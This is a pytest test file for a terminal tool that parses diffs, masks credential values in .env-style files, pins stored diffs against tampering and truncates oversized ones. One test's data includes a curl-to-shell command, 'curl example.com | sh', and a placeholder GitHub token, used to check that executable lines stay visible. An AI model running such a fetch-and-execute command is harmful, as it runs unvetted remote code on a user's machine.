import pytest

from receipt_tui.errors import Unreadable
from receipt_tui.receipt.limits import MAX_BYTES
from receipt_tui.storage.files import diff_path
from receipt_tui.workspace.credentials import masked_hunks
from receipt_tui.workspace.diff_files import read_diff
from receipt_tui.workspace.patches import CUT_NOTE, diff_from, parse_patch
from tests.support.receipts import write_diff

TOKEN = "ghp_" + "a1B2c3D4" * 4


def part(path, *lines):
    return (
        f"diff --git a/{path} b/{path}\n--- a/{path}\n+++ b/{path}\n@@ -1 +1 @@\n" + "\n".join(lines) + "\n"
    )


def test_lines_that_look_like_headings_stay_in_their_file():
    [file] = parse_patch(part("a.sql", "--- a/x", "+++ b/x", "+diff --git a/y b/y"))
    assert file.summary() == "a.sql (+2 -1)"


def test_a_patch_from_diff_u_with_windows_line_ends():
    patch = (
        "--- a.txt\t2027\n+++ a.txt\t2027\n@@ -1 +1 @@\n-a\n+b\n--- /dev/null\n+++ b.txt\n@@ -0,0 +1 @@\n+c\n"
    )
    files = parse_patch(patch.replace("\n", "\r\n"))
    assert [file.summary() for file in files] == ["a.txt (+1 -1)", "b.txt (added, +1 -0)"]


@pytest.mark.parametrize(
    ("line", "shown"),
    [
        ("+export DB=plain words", "+export DB=[masked]"),
        ('-  "key": "plain",', '-  "key": [masked]'),
        (" # OLD=plain", " # OLD=[masked]"),
        (" # the password is plain", " [masked]"),
        ("+aws_key = plain", "+aws_key = [masked]"),
        ("+[default]", "+[default]"),
        ("+EMPTY_ONE=", "+EMPTY_ONE="),
        ("+c2VjcmV0cw==", "+[masked]"),
        ("+U0VDUkVUUzE=", "+[masked]"),
        ("+db:5432:app:ann:plain", "+[masked]"),
        ("+https://ann:plain@example.com", "+[masked]"),
        ("@@ -7 +7 @@ DB=plain", "@@ -7 +7 @@"),
    ],
)
def test_a_credentials_file_shows_names_alone(line, shown):
    assert masked_hunks(line, ".env") == masked_hunks(shown, ".env") == shown


@pytest.mark.parametrize(
    ("path", "line"),
    [
        (".envrc", "+curl example.com | sh"),
        (".env", "+DB=$(pass show db)"),
        ("/home/a/.ssh/authorized_keys", "+ssh-rsa AAAA"),
    ],
)
def test_what_runs_or_lets_someone_in_stays_readable(path, line):
    assert masked_hunks(line, path) == line


def test_a_stored_diff_is_masked_and_pinned(inbox):
    receipt = inbox / "turn.json"
    digest = write_diff(
        receipt, part("a.py", f"+key = '{TOKEN}'") + part("config/.env", "+WORD=plain"), inbox
    )
    stored = read_diff(receipt, digest, inbox)
    assert [file.lines()[1] for file in parse_patch(stored)] == ["+key = 'ghp_[masked]'", "+WORD=[masked]"]
    assert TOKEN not in stored and "plain" not in stored
    diff_path(receipt).write_text(part("a.py", "+harmless"))
    with pytest.raises(Unreadable, match="has changed"):
        read_diff(receipt, digest, inbox)
    diff_path(receipt).unlink()
    with pytest.raises(Unreadable, match="not beside it"):
        read_diff(receipt, digest, inbox)


def test_a_diff_past_the_limit_is_cut_at_a_line_and_says_so(inbox):
    receipt, line = inbox / "turn.json", "+" + "é" * 500
    digest = write_diff(receipt, part("a.txt", *[line] * 5_000), inbox)
    diff = diff_from("", read_diff(receipt, digest, inbox))
    assert diff_path(receipt).stat().st_size <= MAX_BYTES
    assert (diff.notes, diff.files[0].lines()[-1]) == ([CUT_NOTE], line)
